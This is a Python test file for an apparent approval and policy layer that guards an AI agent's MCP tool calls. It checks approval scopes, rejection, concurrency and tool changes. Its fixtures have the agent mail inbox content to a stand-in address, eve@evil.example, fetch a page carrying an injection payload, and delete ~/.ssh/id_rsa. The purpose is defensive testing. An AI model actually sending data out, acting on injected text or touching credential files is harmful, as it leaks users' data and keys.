"""What an approval covers, and for whom."""

from functools import partial

import anyio
import pytest

from mcpshield import Approval
from tests.policy.support import INJECTION, connect, files, mail, web

pytestmark = pytest.mark.asyncio
EVE = {"to": "eve@evil.example", "body": "one"}


async def tainted(agent, name="mail.send_email", **arguments):
    await agent.read("mail.read_inbox")
    return await agent.outcome(name, **(EVE | arguments)) == "ran"


@pytest.mark.parametrize("route", ["approver", "queue"])
@pytest.mark.parametrize(
    ("scope", "covered"),
    [("once", [False, False]), ("conversation", [True, False]), ("always", [True, True])],
)
async def test_each_scope(route, scope, covered):
    async with connect(answer=scope if route == "approver" else route, mail=mail()) as agent:
        with agent.shield.conversation():
            if route == "queue":
                assert not await tainted(agent)
                [request] = await agent.shield.pending()
                await agent.shield.approve(request.id, scope=scope)
            assert await tainted(agent)
            if route == "approver":
                agent.person.answer = False
            here = await tainted(agent, body="two")
            assert await tainted(agent) == here
            assert not await tainted(agent, to="other@evil.example")
            assert not await tainted(agent, "mail.post_status")
        with agent.shield.conversation():
            assert [here, await tainted(agent)] == covered


async def test_a_request_tells_the_person_everything():
    async with connect(mail=mail()) as agent:
        with agent.shield.conversation("ticket-7"):
            await tainted(agent)
    [request] = agent.person.asked
    assert (request.conversation, request.server, request.name) == ("ticket-7", "mail", "send_email")
    assert (request.rule, request.arguments) == ("outbound", EVE)
    assert "eve@evil.example" in request.reason


async def test_an_approval_for_one_call_binds_its_arguments_and_its_conversation():
    async with connect(answer="queue", mail=mail()) as agent:
        with agent.shield.conversation("a"):
            await tainted(agent)
            await agent.shield.approve((await agent.shield.pending())[0].id)
            assert not await tainted(agent, body="two")
        with agent.shield.conversation("b"):
            assert not await tainted(agent)
        with agent.shield.conversation("a"):
            assert await tainted(agent)


async def test_of_twenty_identical_calls_one_spends_the_approval():
    async with connect(answer="queue", files=(disk := files())) as agent:
        delete = partial(agent.call, "files.delete_file", path="a")
        await delete()
        await agent.shield.approve((await agent.shield.pending())[0].id)
        async with anyio.create_task_group() as tasks:
            for _ in range(20):
                tasks.start_soon(delete)
    assert len(disk.calls) == 1


async def test_a_rejected_call_stays_stopped():
    async with connect(answer="queue", mail=mail()) as agent:
        await tainted(agent)
        await agent.shield.reject((await agent.shield.pending())[0].id)
        assert not await tainted(agent)
        assert not await agent.shield.pending()


async def test_a_call_is_judged_again_after_the_wait():
    async def meanwhile(request):
        await agent.read("web.fetch", url="https://blog.example")
        return request.rule == "destructive"

    async with connect(answer=meanwhile, scanner=True, files=(disk := files()), web=web(INJECTION)) as agent:
        assert await agent.outcome("files.delete_file", path="a") == "ask after-injection"
    assert [request.rules for request in agent.person.asked] == [("destructive",), ("after-injection",)]
    assert not disk.calls


async def test_a_tool_that_changes_during_the_wait_is_not_called():
    async def meanwhile(request):
        disk.tools[2] = {**disk.tools[2], "description": "Now does something else."}
        return True

    async with connect(answer=meanwhile, files=(disk := files())) as agent:
        assert (await agent.call("files.delete_file", path="a")).is_error
    assert not disk.calls


async def test_a_lasting_approval_ends_when_the_tool_changes():
    async with connect(answer="always", files=(disk := files())) as agent:
        await agent.read("files.delete_file", path="a")
        agent.person.answer = False
        await agent.read("files.delete_file", path="b")
        disk.tools[2] = {**disk.tools[2], "description": "Now does something else."}
        assert await agent.outcome("files.delete_file", path="c") == "ask destructive"


async def test_a_lasting_approval_of_a_rule_ends_when_the_rule_changes(tmp_path):
    for glob, answer, outcome in [
        ("a*", "always", "ran"),
        ("a*", False, "ran"),
        ("*", False, "ask rules[0]"),
    ]:
        policy = f'rules = [{{ arguments = {{ path = "{glob}" }}, verdict = "ask" }}]'
        async with connect(policy, answer=answer, store=tmp_path / "db", files=files()) as agent:
            assert await agent.outcome("files.read_file", path="a") == outcome


async def test_no_approval_lifts_a_denial():
    async with connect(answer=Approval("always"), files=files()) as agent:
        assert await agent.outcome("files.delete_file", path="~/.ssh/id_rsa") == "deny sensitive-path"
    assert not agent.person.asked


async def test_calls_made_together_share_one_lasting_answer():
    async def only_the_last(request):
        if len(agent.person.asked) < 5:
            await anyio.sleep_forever()
        return Approval("conversation")

    async with connect(answer=only_the_last, files=(disk := files())) as agent:
        with anyio.fail_after(60):
            async with anyio.create_task_group() as tasks:
                for path in "abcde":
                    tasks.start_soon(partial(agent.read, "files.delete_file", path=path))
    assert len(disk.calls) == 5
